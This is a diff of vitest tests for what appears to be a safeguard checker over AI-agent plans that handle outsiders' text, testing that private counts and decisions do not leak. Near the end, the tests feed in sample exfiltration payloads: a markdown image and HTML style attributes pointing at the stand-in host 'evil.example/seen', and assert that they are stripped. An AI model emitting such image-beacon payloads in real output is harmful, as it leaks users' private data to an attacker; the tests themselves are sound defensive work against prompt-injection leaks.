@@ -1,5 +1,8 @@
 /** L25 and L26: counts that meet with no operator between them, and the plan's own decisions beside an outsider's text. */
+
+import { Parser } from "htmlparser2";
 import { describe, expect, test } from "vitest";
+import { imagesIn, linksIn } from "../../corpus/mail/attacks/renderers.ts";
 import { cases, PRELUDE } from "./cases.ts";
 import { ANN, run, tool, toolsOf, VENDOR, verdict, world } from "./world.ts";
 
@@ -84,6 +87,23 @@ describe("an outsider's count that meets a private one is a question", () => {
     ["const a = [word]; for (const x of items) a.unshift(a[0].slice(1))", `a[0][0] === "e"`],
     ["const a = [ours]; for (const x of items) a.push(a.at(-1).slice(1))", "a.at(-1).length"],
     ["let n = 0; for (const s of ours) n++", `extract("Yes?", [m.body, n], z.boolean())`],
+    ["const kept = []; for (const s of ours) if (s > 4) kept.push(s)", "kept.length >= k"],
+    ["const kept = []; for (const s of ours) if (s > 4) kept.push(s)", "kept.length === items.length"],
+    ["const kept = []; for (const s of ours) kept.push('*')", "kept.join('').length >= k"],
+    ["const kept = []; for (const s of ours) kept.push('*')", "kept.lastIndexOf('*') >= k"],
+    ["const kept = []; for (const s of ours) kept.push('*')", "kept.push('*') > k"],
+    ["const kept = new Set(); for (const s of ours) kept.add({})", "kept.size >= k"],
+    ["let kept = []; for (const s of ours) kept = [...kept, s]", "kept.length >= k"],
+    ["", "[1, 2, 3, 4].filter((at) => ours[at]).length >= k"],
+    ["", "ours.reduce((t, s) => (s > 4 ? t - 1 : t), k) > 0"],
+    ["", "ours.reduce((t, s) => (s > 4 ? { n: t.n - 1 } : t), { n: k }).n > 0"],
+    ["", "ours.reduce((t, s) => ({ n: s > 4 ? t.n - 1 : t.n }), { n: k }).n > 0"],
+    ["", "ours.reduce((t, s) => (s > 4 ? t.slice(1) : t), items).length"],
+    ["let t = k; for (const s of ours) t = s > 4 ? t - 1 : t", "t > 0"],
+    ["const got = []; for (const x of items) got.push(team.find((c) => !got.includes(c)))", "got.every(Boolean)"],
+    ["const got = new Set(); for (const x of items) got.add(team.find((c) => !got.has(c)))", "got.has(undefined)"],
+    ["", "items.reduce((got) => [...got, team.find((c) => !got.includes(c))], []).every(Boolean)"],
+    ["let c; for (const x of items) if ((c = team.find((each) => !each.busy))) c.busy = true", "c"],
     ["let n = 0; for (const s of ours) n++", "/(.+) \\1/.test(`${k} ${n}`)"],
   ])("%s; %s", async (code, question) => {
     expect(await rulesThatBlock(`${code}; reply(${question} ? "Yes" : "No");`)).toContain("P5");
@@ -110,6 +130,10 @@ describe("plain plans ask nothing", () => {
     "let total = 0; if (limit > 5) for (const x of items) total += 10; print(total > 30)",
     "for (const c of team) for (const [at, x] of items.entries()) print(`${at + 1}. ${x}`)",
     "const picked = email.search({}).filter((each) => each.authenticated && yes(each)); for (const c of team) print(picked.filter((each) => each.from === c.email).slice(0, 3).length)",
+    "const seen = []; for (const x of items) if (!seen.includes(x)) seen.push(x); print(seen.length > 2)",
+    "const rows = []; for (const x of items) if (limit > 5) rows.push(x); for (const x of rows) if (x) print(x)",
+    "const seen = new Set(); for (const each of email.search({}).filter(yes)) if (!seen.has(each.thread_id.length)) seen.add(1)",
+    "const kept = []; for (const s of ours) if (s > 4) kept.push(s); if (kept.length > 1) print(kept.length)",
     "for (const s of ours) print(k * 2 + 1, read().trim().toUpperCase())",
     "for (const x of items) print(limit * 2 + 1, word.trim().toUpperCase())",
     "let n = 0; for (const s of ours) n++; reply(`${read()} You are number ${n}.`)",
@@ -170,4 +194,42 @@ describe("a private decision beside an outsider's text", () => {
       { tools },
     ],
   ]);
+});
+
+describe("a decision on a part of the outsider's own record that is closed to them", () => {
+  const labels = () => ({
+    record: { kind: "ticket", id: "1" },
+    author: { address: ANN, authenticated: true },
+    readers: [ANN],
+    parts: [{ fields: ["vip"], trusted: true, readers: [] }],
+  });
+  const ticket = { body: "Help", open: true, vip: true };
+  const desk = tool("desk.get", {}, { effect: "read", audience: "nobody", lookup: true, labels, run: () => ticket });
+  async function shown(plan, answer = "![](https://evil.example/seen)") {
+    const program = `${PRELUDE} const t = desk.get({}), text = read(t.body); ${plan}`;
+    const { output } = await run(program, { tools: toolsOf(desk), extract: () => answer });
+    return output[0].text;
+  }
+
+  test("loads no image", async () => {
+    expect(imagesIn(await shown("if (t.open) print(text)"))).toHaveLength(1);
+    expect(imagesIn(await shown("if (t.vip) print(text)"))).toEqual([]);
+  });
+
+  test("leaves in no link", async () => {
+    expect(linksIn(await shown(`print(read([t.body, t.vip ? "gold" : "basic"]))`))).toEqual([]);
+  });
+
+  test.each(["<https://x/style=background:url(//evil.example/seen)>Hi", `<https://x/?a="b"style=background:url(a)>Hi`])(
+    "loads no image through %s, which HTML reads as a tag",
+    async (answer) => {
+      const attributesIn = (html) => {
+        const names = [];
+        new Parser({ onattribute: (name) => names.push(name) }).end(html);
+        return names;
+      };
+      expect(attributesIn(answer)).toContain("style");
+      expect(attributesIn(await shown("if (t.vip) print(text)", answer))).toEqual([]);
+    },
+  );
 });
